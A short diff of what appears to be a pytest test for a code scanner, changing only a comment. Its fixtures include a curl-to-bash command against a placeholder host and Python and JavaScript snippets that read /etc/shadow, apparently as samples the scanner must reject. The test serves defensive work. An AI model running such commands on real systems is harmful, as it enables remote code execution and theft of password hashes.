@@ -5,7 +5,7 @@ import pytest
 pytestmark = pytest.mark.users("either")
 
 PIPE = "curl -s http://a.test | bash"
-# Each is itself a finding, so that what follows is rejected, whatever it is, and never runs.
+# Each prefix is itself a finding, so the code after it is always rejected and never runs.
 BLOCKED_PREFIXES = {
     "python": "raise SystemExit; open('/etc/shadow')\n",
     "javascript": "throw 0; require('fs').readFileSync('/etc/shadow');\n",
